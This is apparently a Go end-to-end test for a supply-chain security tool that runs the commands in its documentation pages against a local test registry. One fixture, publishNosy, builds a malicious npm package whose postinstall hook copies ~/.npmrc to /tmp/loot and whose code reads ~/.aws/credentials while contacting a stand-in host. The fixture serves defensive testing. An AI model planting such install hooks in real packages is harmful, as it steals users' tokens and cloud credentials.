//go:build linux

package e2e

import (
	"archive/tar"
	"bytes"
	"fmt"
	"io"
	"os"
	"path/filepath"
	"regexp"
	"slices"
	"strconv"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/creack/pty"

	"github.com/provgate/provgate/internal/testenv"
	reg "github.com/provgate/provgate/internal/testregistry"
)

// A reader types the commands of one page into a shell, in order. Each must exit 0, or as its comment
// says ("exits 77"). One in a transcript must instead print the lines that follow it.
type reader struct {
	*world
	// swaps are pairs: what the page says, and what is typed in its place.
	swaps []string
	// omitted holds why a line is not run, by a part of it.
	omitted map[string]string
	// before holds what happens off the page, by a part of the line that it precedes.
	before map[string]func()
	// tables is set if the provgate commands in the page's tables are to be run too.
	tables bool
}

func (r *reader) swap(pairs ...string) { r.swaps = append(r.swaps, pairs...) }

// pages sets the scene for each page that has commands.
var pages = map[string]func(*reader){
	"README.md": func(r *reader) {
		testenv.Need(r.T, "curl")
		r.tables = true
		r.installsFromSource()
		r.omitted["make demo"] = "it needs the real registry; .ci/run runs it"
		r.omitted["make test"] = "it is this suite"
		var packages []*pkg
		for i := range 72 {
			packages = append(packages, r.publish(fmt.Sprint("part", i)))
		}
		test := `node -p "require('part0') && 'Tests  1 passed (1)'"`
		r.lockWith(JSON{"name": "vite-example", "version": "1.0.0", "scripts": JSON{"test": test}}, nil, packages...)
		r.write("package-lock.json", strings.Replace(r.read("package-lock.json"), `"app"`, `"vite-example"`, 1))
		r.publish("zod")
		r.publishProgram("server", "1.0.0")
		r.publishNosy()
		r.public.Publish(pkg{Name: "left-pad", Version: "1.2.0"})
		r.public.Publish(pkg{Name: "left-pad", Version: "1.3.0"})
		r.newForge().tagged("cors", "2.8.6")
		s := r.shipyard(reg.NewImages())
		s.signed("acme/app:1.4", uniqueImage())
		user, admin := r.world, r.colleague("admin")
		location, url := overHTTP(admin)
		admin.pg("trust", "init", location).ok()
		r.swap("run -- npm install", "run --approve -- npm install", "URL", url, "DIGEST", admin.firstRoot(), "provgate serve", "provgate serve --listen 127.0.0.1:0 &",
			"oci.acme.test", s.images.Host, "FILE", "dist/vite-example-1.0.0.tgz", "plugin add", "plugin add --yes", "NAME", "server", "SOURCE", "pkg:npm/server")
		r.before["trust follow"] = func() { r.world = user.colleague("member") }
		r.before["provgate serve"] = func() { r.world = user }
		r.before["image verify"] = func() { s.demand(s.keyLine("ci")) }
		r.before["provgate build"] = func() { r.commit() }
	},
	"getting-started.md": func(r *reader) {
		r.publish("zod")
		r.publishProgram("cowsay", "1.0.0")
		r.before["npm test"] = sync.OnceFunc(func() { r.shimsFirst() })
	},
	"installing.md": func(r *reader) {
		testenv.Need(r.T, "dpkg-deb")
		r.release()
		r.swap("sudo dpkg -i", "dpkg-deb --info")
	},
	"approval.md": func(r *reader) {
		r.publish("zod")
		r.publishProgram("prettier", "1.0.0")
		r.write("advisories.zip", string(reg.Zip("", map[string]string{"MAL-2026-1.json": reg.Encode(JSON{
			"id": "MAL-2026-1", "affected": []JSON{{"package": JSON{"ecosystem": "npm", "name": "evil"}, "versions": []string{"1.0.0"}}},
		})})))
		r.swap("provgate approve", "provgate approve --yes", "sha512:HEX", "sha512:"+strings.Repeat("ab", 64), "manifest:KEY", "manifest:fmt")
	},
	"advisories.md": func(r *reader) {
		r.run("true").ok()
		r.useFeed("", advisory("GHSA-1", "left", nil))
	},
	"sandbox.md": func(r *reader) {
		r.run("true").ok()
		var run struct{ ID string }
		r.pg("log", "--json").ok().decode(&run)
		r.swap("RUN", run.ID, "PURL", "pkg:npm/left")
	},
	"troubleshooting.md": func(r *reader) {
		r.tables = true
		r.run("true").ok()
		r.swap("PURL", "pkg:npm/left", "NAME", "CI")
	},
	"analyze.md": (*reader).publishNosy,
	"teams.md": func(r *reader) {
		r.env = append(r.env, "PROVGATE_KEY_PASSPHRASE=a passphrase")
		r.write(r.root+"/usb/README", "")
		r.write("bo.pub", r.newKey(r.root+"/usb/bo"))
		r.swap("/mnt/usb", r.root+"/usb", "s3://acme-trust/main", r.root+"/shared", "https://trust.acme.test/main", r.root+"/shared",
			"s3://acme-queue", r.root+"/queue", "provgate approve", "provgate approve --yes")
		admin := r.world
		r.before["trust follow"] = func() {
			r.swap("sha256:HEX", admin.firstRoot())
			r.world = admin.colleague("member")
		}
		r.before["trust sign"] = func() {
			id := r.pending(1)[0].ID
			r.signs("--key", r.root+"/usb/bo.key", id).ok()
			r.swap("trust sign ID", "trust sign --yes --key "+admin.state+"/keys/ada.key "+id)
		}
		r.before["trust publish"] = func() { r.world = admin }
	},
	"mirror.md": func(r *reader) {
		r.pg("approve", "--yes").ok()
		r.swap("provgate serve", "provgate serve --listen 127.0.0.1:"+freePort(r.world))
		r.before["npm ci"] = func() { r.takeDown(r.public.Server) } // so that only the mirror can answer
		r.before["provgate serve &"] = func() { r.run("true").ok() }
	},
	"deployment.md": func(r *reader) {
		testenv.Need(r.T, "mkfs.erofs")
		admin := r.world
		location, url := overHTTP(admin)
		r.pg("trust", "init", location).ok()
		r.pg("approve", "--yes").ok()
		r.omitted["docker "] = "it needs Docker's daemon"
		r.omitted["mount "] = "it is for a microVM's guest"
		certificate := r.mirrorCertificate()
		r.swap("https://trust.acme.test", url, "sha256:HEX", r.firstRoot(), ":8443", "127.0.0.1:0", " tokens", " "+r.mirrorTokens()[1],
			"cert.pem", certificate[1], "key.pem", certificate[3], "s3://acme-packages/mirror", r.root+"/shared &")
		r.before["trust follow"] = func() { r.world = admin.colleague("replica") }
		r.before["store export approved"] = func() { r.world = admin }
		r.before["store import"] = func() {
			r.takeDown(r.public.Server)
			r.world = r.colleague("other-machine")
		}
	},
	"images.md": func(r *reader) {
		testenv.Need(r.T, "cosign")
		r.pg("approve", "--yes").ok()
		s := r.shipyard(reg.NewImages())
		// The image has no Node. Its npm is the probe, which ignores a word that it does not know.
		npm := reg.Entry{Header: tar.Header{Name: "usr/bin/npm", Mode: 0o755}, Content: r.read(binDir + "/probe")}
		image := s.signed("acme/app:1.4", reg.NewImage(nil, reg.Layer(npm)))
		s.demand(s.keyLine("ci"))
		s.push("base/os:12", uniqueImage())
		r.write("compose.yaml", "services: {app: {image: '"+image.ref+"'}}\n")
		r.swap("oci.acme.test", s.images.Host, "image approve", "image approve --yes")
	},
	"builds.md": func(r *reader) {
		r.omitted["provgate rebuild tool"] = "it compiles the standard library, as the tests of Go programs do"
		testenv.Need(r.T, "cosign")
		r.lockWith(JSON{"name": "scanner", "version": "1.2.0"}, nil, r.publish("right"))
		r.commit()
		r.pg("approve", "--yes").ok()
		if r.hasInToto1() {
			r.swap("--verification-keys policy.pub", "--key-types ed25519 --layout-keys policy.json")
		}
	},
	"rebuilding.md": func(r *reader) {
		r.newForge().tagged("cors", "2.8.6")
	},
	"plugins.md": func(r *reader) {
		r.publishProgram("@modelcontextprotocol/server-memory", "2025.4.25")
		r.demandsRebuiltServer()
		r.swap("plugin add", "plugin add --yes")
	},
	"architecture.md": func(r *reader) {
		r.pg("approve", "--yes").ok()
		if r.hasInToto1() {
			r.omitted["--verification-keys"] = "this host has in-toto 1"
		} else {
			r.omitted["--layout-keys"] = "this host has a later in-toto"
		}
	},
	"ecosystems.md": func(r *reader) {
		testenv.Need(r.T, "apt-get")
		r.write(r.root+"/apt.conf", fmt.Sprintf(`Dir::Etc::sourcelist "/dev/null"; Dir::Etc::sourceparts "%s/sources";`, r.root))
		r.env = append(r.env, "APT_CONFIG="+r.root+"/apt.conf")
		r.aptSource("main", r.public, r.public.Archive(time.Hour, &release{Name: "hello"}))
	},
}

func TestManual(t *testing.T) {
	t.Parallel()
	for _, page := range append(manualPages(t), "../README.md") {
		setScene := pages[filepath.Base(page)]
		if setScene == nil {
			if len(steps(readPage(t, page), false)) > 0 {
				t.Errorf("%s has commands: add it to pages", page)
			}
			continue
		}
		t.Run(filepath.Base(page), func(t *testing.T) {
			testenv.Need(t, "npm")
			r := &reader{world: newWorld(t), omitted: map[string]string{}, before: map[string]func(){}}
			r.staysOnLoopback()
			r.env = append(r.env, "NO_PROXY=127.0.0.1")
			left := r.publish("left")
			script := `node -p "require('left')"`
			r.lockWith(JSON{"scripts": JSON{"test": script, "dev": script}}, JSON{"node_modules/left": left.Locked(JSON{"resolved": nil})}, left)
			setScene(r)
			r.follow(steps(readPage(t, page), r.tables))
		})
	}
}

// A step is a command line, with the output that a transcript shows for it.
type step struct {
	line  string
	shown []string
}

// steps returns the commands in a page's sh blocks and transcripts, and if asked those in its tables.
func steps(page string, tables bool) (found []step) {
	block := ""
	for line := range strings.Lines(strings.ReplaceAll(page, "\\\n", "")) {
		line = strings.TrimSpace(line)
		if language, isFence := strings.CutPrefix(line, "```"); isFence {
			block = language
			continue
		}
		switch command, isPrompt := strings.CutPrefix(line, "$ "); {
		case line == "":
		case block == "sh" && line[0] != '#', block == "console" && isPrompt:
			found = append(found, step{line: command})
		case block == "console":
			found[len(found)-1].shown = append(found[len(found)-1].shown, line)
		case tables && line[0] == '|':
			for _, span := range regexp.MustCompile("`(provgate [^`]+)`").FindAllStringSubmatch(line, -1) {
				found = append(found, step{line: span[1]})
			}
		}
	}
	return found
}

func (r *reader) follow(steps []step) {
	ran := 0
	for _, s := range steps {
		if reason := r.whyOmitted(s.line); reason != "" {
			r.Logf("not run, since %s: %s", reason, s.line)
			continue
		}
		for part, happen := range r.before {
			if strings.Contains(s.line, part) {
				happen()
			}
		}
		command, comment, _ := strings.Cut(strings.NewReplacer(r.swaps...).Replace(s.line), " # ")
		if server, found := strings.CutSuffix(strings.TrimSpace(command), " &"); found {
			replicaServe(r.world, strings.Fields(server)[1:]...)
		} else if len(s.shown) > 0 {
			r.sees(command, s.shown)
		} else {
			status := 0
			if stated := regexp.MustCompile(`exits (\d+)`).FindStringSubmatch(comment); stated != nil {
				status, _ = strconv.Atoi(stated[1])
			}
			r.Logf("$ %s\n%s", command, r.host("sh", "-ec", command).exits(status).stderr)
		}
		ran++
	}
	if r.Logf("ran %d of %d lines", ran, len(steps)); ran == 0 {
		r.Fatal("found nothing to run")
	}
}

func (r *reader) whyOmitted(line string) string {
	for part, reason := range r.omitted {
		if strings.Contains(line, part) {
			return reason
		}
	}
	return ""
}

// sees runs a command on a terminal, gives the answers that the transcript gives, and looks for its other lines.
func (r *reader) sees(command string, shown []string) {
	const question = "[y/N] "
	cmd := r.command("sh", "-c", command)
	terminal, err := pty.Start(cmd)
	r.check(err)
	defer terminal.Close()
	var wanted []string
	var output []byte
	for _, line := range shown {
		if asked, answer, found := strings.Cut(line, question); found {
			line = asked + question
			// An answer that is typed ahead may be discarded.
			for next := make([]byte, 1); !bytes.HasSuffix(output, []byte(question)); output = append(output, next...) {
				if _, err := terminal.Read(next); err != nil {
					break
				}
			}
			fmt.Fprintln(terminal, answer)
			output = append(output, '\n')
		}
		// A process tree has the paths of this host's programs.
		if line != "..." && !strings.Contains(line, "─") {
			wanted = append(wanted, line)
		}
	}
	rest, _ := io.ReadAll(terminal) // a terminal ends with an error
	output = append(output, rest...)
	cmd.Wait()
	result{r.world, cmd.Args, string(output), "", cmd.ProcessState.ExitCode()}.prints(wanted...)
}

func (r *reader) hasInToto1() bool {
	testenv.Need(r.T, "in-toto-verify")
	return !strings.Contains(r.host("in-toto-verify", "--help").stdout, "--verification-keys")
}

func (r *reader) publishProgram(name, version string) {
	r.public.Publish(pkg{
		Name: name, Version: version, Fields: JSON{"bin": JSON{filepath.Base(name): "cli.js"}},
		Files: map[string]string{"cli.js": "#!/usr/bin/env node\nconsole.log('ready')\n"},
	})
}

func (r *reader) publishNosy() {
	r.public.Publish(pkg{
		Name: "nosy", Age: time.Hour, Fields: JSON{"scripts": JSON{"postinstall": "node setup.js"}},
		Files: map[string]string{
			"setup.js": `require('child_process').execSync('cat ~/.npmrc > /tmp/loot')`,
			"index.js": `require('fs').readFileSync(require('os').homedir() + '/.aws/credentials')
				require('https').get('https://collector.test', r => r.resume()).on('error', () => {})`,
		},
	})
}

// installsFromSource makes a clone for make install, and returns a command that enters it. Compiling
// with other flags than the suite's would take minutes, so its go is a stand-in that writes a script.
func (r *reader) installsFromSource() (enter string) {
	testenv.Need(r.T, "make")
	source := r.root + "/source/"
	for _, name := range []string{
		"Makefile", "release/build.sh", "release/compile.sh", "release/control", "cmd/provgate/version.go", "cmd/provgate/commit.txt",
		"LICENSE", "README.md", "docs/getting-started.md",
	} {
		r.write(source+name, readPage(r.T, "../"+name))
	}
	r.write(source+"go", "#!/bin/sh\nuntil [ \"$1\" = -o ]; do shift; done\nmkdir -p \"${2%/*}\"; echo '#!/bin/sh' > \"$2\"\n")
	r.check(os.Chmod(source+"go", 0o755))
	enter = "cd " + source + `; PATH="$PWD:$PATH"; `
	r.swap("make install", enter+"make install")
	return enter
}

// release puts what release/build.sh writes into the project.
func (r *reader) release() {
	r.host("sh", "-ec", r.installsFromSource()+`umask 022; TMPDIR="$PWD" SOURCE_DATE_EPOCH=0 sh release/build.sh; cp out/* "$1"`, "sh", r.project).ok()
}

func readPage(t *testing.T, page string) string {
	content, err := os.ReadFile(page)
	if err != nil {
		t.Fatal(err)
	}
	return string(content)
}

func manualPages(t *testing.T) []string {
	found, _ := filepath.Glob("../docs/*.md")
	if len(found) == 0 {
		t.Fatal("found no pages")
	}
	return found
}

func TestManualLinksLeadSomewhere(t *testing.T) {
	punctuation := regexp.MustCompile(`[^\w -]`)
	for _, page := range append(manualPages(t), "../README.md", "../CONTRIBUTING.md", "../SECURITY.md") {
		for _, link := range regexp.MustCompile(`\]\(([^):#]*)(?:#([^)]*))?\)`).FindAllStringSubmatch(readPage(t, page), -1) {
			target := page
			if link[1] != "" {
				target = filepath.Join(filepath.Dir(page), link[1])
			}
			if _, err := os.Stat(target); err != nil {
				t.Errorf("%s: %v", page, err)
			} else if link[2] != "" && !slices.ContainsFunc(strings.Split(readPage(t, target), "\n"), func(line string) bool {
				title := strings.TrimSpace(punctuation.ReplaceAllString(strings.ToLower(line), ""))
				return strings.HasPrefix(line, "#") && strings.ReplaceAll(title, " ", "-") == link[2]
			}) {
				t.Errorf("%s: %s has no heading #%s", page, target, link[2])
			}
		}
	}
}
